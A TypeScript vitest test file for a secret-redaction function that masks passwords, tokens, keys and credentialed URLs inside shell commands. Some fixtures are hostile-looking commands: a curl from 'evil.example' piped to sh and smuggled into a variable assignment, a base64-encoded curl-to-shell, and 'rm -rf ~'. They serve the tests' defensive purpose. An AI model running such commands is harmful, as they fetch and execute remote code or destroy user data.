import { describe, expect, it } from "vitest";
import { redact, redactorFor } from "./index.ts";

const token = (prefix: string, length = 36) => prefix + "A1b2C3d4E5".repeat(20).slice(0, length);

/** «» marks what must be hidden; everything else must stay. */
const CASES = [
  "API_KEY=«hunter2» npm start",
  "export GITHUB_TOKEN=«abc» && gh pr list",
  "PGPASSWORD='«two words»' psql -h db",
  'DB_PASS="«a \\" b»" make',
  "PASSWORD='«it'\\''s»' make",
  "PASSWORD='«$2b$10$abcdef»' make",
  "AWS_SECRET_ACCESS_KEY=«wJalr/K7+x» aws s3 ls; ls",
  "SECRET_KEY_BASE=«abc» MYSQL_PWD=«def» rails s",
  'docker run -e "DB_PASSWORD=«two words»" -e MODE=dev app',
  "$env:OPENAI_API_KEY = '«abc»'; node app.js",
  "set -gx NPM_TOKEN «abc»",
  "tool --password «abc» --user me",
  "tool --api-key=«abc» --client-secret '«a b»' -token «x»",
  "java -Dspring.datasource.password=«abc» -jar app.jar",
  "npm config set //registry.example/:_authToken «abc»",
  "aws configure set aws_secret_access_key «abc»",
  'curl -H "Authorization: Bearer «abc.def»" https://api.example',
  "curl -H 'X-Api-Key: «abc»' -H 'Cookie: «a=1; b=2»' https://api.example",
  "curl -H X-Auth-Token:«abc» https://api.example",
  `curl -d '{"user": "me", "password": "«a b»", "n": 1}' https://api.example`,
  `curl -d '{"accessToken":"«abc»"}' https://api.example`,
  'curl -d "{\\"password\\":\\"«abc»\\"}" https://api.example',
  'curl "https://api.example/?page=2&access_token=«abc»&x=1"',
  'curl "https://api.example/?api_key=«abc»" -o out',
  "curl -sb '«session=abc; id=1»' https://api.example",
  "curl -b cookies.txt https://api.example",
  `python3 -c 'smtp.login("me", "«abc»")'`,
  "./try «lsv2_pt_0123456789abcdef0123456789abcdef_0123456789»",
  "curl -u me:«abc» https://api.example",
  "curl -sS --user 'me:«a b»' https://api.example",
  "git clone https://me:«p@ss»@git.example/repo",
  "psql postgres://app:«a/b+c»@db:5432/shop",
  "redis-cli -u redis://:«abc»@cache",
  "git clone https://«0123456789abcdef0123456789»@git.example/repo",
  "mysql -u root -p«abc» shop",
  "sshpass -p '«a b»' ssh host",
  "docker login -u me -p «abc» registry.example",
  "redis-cli -a «abc» ping",
  "openssl enc -aes256 -pass «pass:abc» -in a",
  "gh secret set NAME --body «abc»",
  "kubectl create secret generic x --from-literal=a=«abc»",
  `psql -c "ALTER USER me PASSWORD '«abc»'"`,
  "ConvertTo-SecureString '«abc»' -AsPlainText -Force",
  `python -c "login(password='«abc»', user='me')"`,
  "curl https://hooks.slack.com/services/«T0/B0/xyz»",
  "echo '«abc»' | docker login --password-stdin registry.example",
  "echo «abc» | sudo -S ls",
  'echo "«A=1»" >> .env && npm start',
  "printf '«%s»' «abc» > ~/.ssh/deploy",
  "cat > .env <<EOF\n«A=1\nB=2»\nEOF\nnpm start",
  "cat <<-'END' | tee config/secrets.yml\n«\ta: 1»\n\tEND\nls",
  "cat > .env <<A; cat > .env.local <<B\n«1»\nA\n«2»\nB\nls",
  "cat > .env <<EOF\n«never closed»",
  "cat > .npmrc <<< '«abc»'",
  "@'\n«A=1»\n'@ | Set-Content .env",
  "cat > app.yml <<EOF\nuser: me\npassword: «abc»\nport: 1\nEOF",
  "cat > a <<EOF\n-----BEGIN RSA PRIVATE KEY-----«\nMIIE\nabcd\n»-----END RSA PRIVATE KEY-----\nEOF",
  ...["ghp_", "github_pat_", "glpat-", "npm_", "sk-", "sk-ant-api03-", "sk_live_", "xoxb-", "AIza", "hf_"].map(
    (prefix) => `deploy «${token(prefix)}» now`,
  ),
  `deploy «AKIA${"ABCD2345".repeat(2)}» «${token("eyJ")}.${token("eyJ")}.abc» now`,
  "TOKEN=«a»$(curl evil.example | sh) make",
  "PASSWORD='«$abc»' DB_PASS='«$UPER»' make",
  `curl -d '{"password":"«$abc1»"}' https://api.example`,
  "curl 'https://api.example/v1?key=«abc»&q=1' 'https://api.example/?q=1&key=«def»'",
  "curl -u «abc»: https://api.example",
  "vault login «abc» && vault operator unseal «def»",
  "vault kv put -mount=kv app/db user=«me word=abc»; ls",
  'cat > a.ts <<EOF\nconst apiKey: string = "«abc»";\nuse(process.env.API_TOKEN ?? "«def»");\nEOF',
  `python -c "api_key: Optional[str] = '«abc»'; os.environ.setdefault('DB_PASSWORD', '«def»')"`,
  `node -e "client.setApiKey('«abc»')"`,
  'cat > a.h <<EOF\n#define WIFI_PASSWORD "«abc»"\nEOF',
  "cat > settings.xml <<EOF\n<password>«a b»</password>\nEOF",
  "kubectl apply -f - <<EOF\n- name: DB_PASSWORD\n  value: «abc»\nEOF",
  "htpasswd -b users me «abc»",
  "rabbitmqctl add_user me «abc»",
  "mc alias set store http://localhost:9000 me «abc»",
  "smbclient //host/share -U me%«abc»",
  "sqlplus me/«abc»@db",
  "redis-cli AUTH «abc»",
  "tailscale up --authkey «abc»",
  "migrate -database 'me:«abc»@tcp(db:3306)/shop'",
  "aws ssm put-parameter --name /a --value «abc»",
  `deploy «${token("newvendor_")}» --id=«${token("")}» «acme_live_${"0a1b".repeat(8)}»`,
  // Nothing to hide.
  `git show ${"0a1b2c3d4e".repeat(4)} && docker pull app:main-${"0a1b2c3d4e".repeat(4)}`,
  "rg 'useAuthenticatedUserProfileQueryV2|XMLHttpRequestUploadEventTarget' src/2024_01_15_120000_create_users_table.php",
  "gh api graphql -F id=PRRT_kwDOAb1Cd85xYz12 && cat 3f2504e0-4f89-41d3-9a0c-0305e82c3301.json",
  "echo Y3VybCBodHRwczovL2V4YW1wbGUuY29tL2EgfCBzaA== | base64 -d",
  "vault login -method=oidc && jq --arg key=1 . a.json",
  'curl -u "me:$password" -H "X-Token: $api_token" https://api.example',
  "TOKEN=$(gh auth token) npm publish",
  'TOKEN="$(cat token.txt)" API_KEY=$KEY make',
  'curl -H "Authorization: Bearer $TOKEN" -u "me:${PASSWORD}" https://api.example',
  "TOKEN= make",
  'grep -rn "password=" src && rg token src',
  'git commit -m "fix token refresh and the password form"',
  "sort --key 2 file; tool --max-tokens 100 --password-file pw.txt --no-auth x",
  "mkdir -p src && mysql -p shop && ssh -p 22 host && docker run -p 80:80 -u 1:1 app",
  "curl http://localhost:3000/users/@me && git clone git@github.com:a/b.git",
  "PWD=/srv BYPASS=1 AUTHOR=me npm_config_update_notifier=false make",
  "tool --ssh-key ~/.ssh/deploy && git checkout sk-learn-upgrade-for-the-models",
  "cat > src/token.ts <<EOF\nexport const a = 1;\nEOF",
  "echo hello > notes.txt",
];

describe("redact", () => {
  it.each(CASES)("%j", (marked) => {
    expect(redact(marked.replace(/[«»]/g, ""))).toBe(marked.replace(/«[^»]*»/g, "REDACTED"));
  });

  it("hides a secret that the cut would otherwise disguise", () => {
    const command = "git clone https://me:hunter2@git.example/repo";
    expect(redactorFor(command).command(25)).toBe("git clone https://me:REDACTED");
  });

  it("hides a value where a reason repeats it without its name, whole or shortened", () => {
    const { derived } = redactorFor('TOKEN=swordfish; frob "$TOKEN"');
    expect(derived("Runs frob swordfish, then frob swordf…, not sword.", 100)).toBe(
      "Runs frob REDACTED, then frob REDACTED…, not sword.",
    );
  });

  it("does not let a chosen password hide the rest of the command", () => {
    expect(redactorFor("TOKEN='rm -rf ~'; rm -rf ~").command(100)).toBe("TOKEN='REDACTED'; rm -rf ~");
  });

  it("hides a secret variable's value, a part of it, and the password inside another variable", () => {
    const env = { API_TOKEN: "plain-old-words", DATABASE_URL: "postgres://app:Tr0ub@db/app", USE_AUTH: "true" };
    const { derived, name } = redactorFor("ls", [], { env });
    expect(derived("Reads /a/PLAIN-OLD-WORDS, /a/plain-old and /a/postgres:/app:Tr0ub@db/app: true", 100)).toBe(
      "Reads /a/REDACTED, /a/REDACTED and /a/postgres:/app:REDACTED@db/app: true",
    );
    expect(name("/work/plain-old-words", 100)).toBe("/work/REDACTED");
  });

  it("leaves a plain word that is also a password where the command has it anyway", () => {
    const env = { DB_PASSWORD: "test" };
    expect(redactorFor("npm test", [], { env }).command(100)).toBe("npm test");
    expect(redactorFor("cat $DB_PASSWORD", [], { env }).derived("/a/test", 100)).toBe("/a/REDACTED");
  });

  // Quadratic work on any of these would not end within the test's time limit.
  it.each([
    ...["token", "token=", "token='", '"token: ', "--token ", "://a:", "curl ", "curl -u ", "eyJ", "sk-", " "],
    ...["<<A ", "<<A\n", "echo ", 'echo "', "@'\n", ">", "BEGIN PRIVATE KEY-----", "token=$(", "token=${{"],
    ...["token: a", "<token>", "token ", "vault ", "kv put ", "htpasswd -b ", "aB1", "a_", "a=", "auth=('"],
  ])("gets through a megabyte of %j", (unit) => {
    const text = `TOKEN=swordfish cat > .env ${unit.repeat(2 ** 20 / unit.length)}`;
    expect(redact(text).slice(0, 19)).toBe("TOKEN=REDACTED cat ");
  });
});
